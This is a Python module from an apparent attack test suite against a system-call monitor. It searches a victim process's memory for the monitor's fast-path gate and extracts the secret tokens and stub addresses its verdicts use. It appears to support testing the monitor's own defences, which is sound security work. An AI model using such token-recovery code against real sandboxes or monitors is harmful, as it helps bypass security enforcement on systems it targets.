"""Finds the parts of the gate of --fast in a victim, which may not be able to read them itself."""

import re
from dataclasses import dataclass

from attacks import shadow_layout
from attacks.memory import Memory

# From monitor/fast_path/gate_code.h.
ENTRY = 81
_SEARCHED = 512 << 10
# A verdict loads r9 with its token, directly or through gs, and then compares the stack pointer and
# the call's number.
_VERDICT = re.compile(
    rb"(?:\x49\xb9(?P<token>.{8})|\x65\x4c\x8b\x0c\x25(?P<offset>.{4}))"
    rb"(?P<comparisons>\x48\xb9).{8}\x48[\x31\x33].\x0f\x85(?P<to_link>.{4})"
    rb"\x48\xc7\xc1(?P<number>.{4})",
    re.DOTALL,
)


@dataclass(frozen=True)
class Verdict:
    stub: int
    comparisons: int  # The address after the load of the token.
    token: int


def span(memory: Memory) -> range:
    """Empty if the victim has no gate."""
    gates = (each.span for each in memory.mappings() if each.rights == "--xp" and not each.file)
    return next(gates, range(0))


def verdict_for(memory: Memory, number: int) -> Verdict | None:
    """The first verdict for a system call. None if the victim has no gate."""
    gate = span(memory)
    code = memory.read(gate.start, _SEARCHED) if gate else b""
    for found in _VERDICT.finditer(code):
        if int.from_bytes(found["number"], "little") != number:
            continue
        token = int.from_bytes(found["token"] or found["offset"], "little")
        if found["offset"]:
            token = memory.read_word(shadow_layout.base(memory) + token)
        # Just before its link, a verdict jumps to the start of its stub.
        link = found.end("to_link") + int.from_bytes(found["to_link"], "little")
        stub = link + int.from_bytes(code[link - 4 : link], "little", signed=True)
        return Verdict(gate.start + stub, gate.start + found.start("comparisons"), token)
    if gate:
        raise LookupError(f"the gate has no verdict for system call {number}")
    return None


def token_for(memory: Memory, number: int) -> int:
    verdict = verdict_for(memory, number)
    return verdict.token if verdict else 0
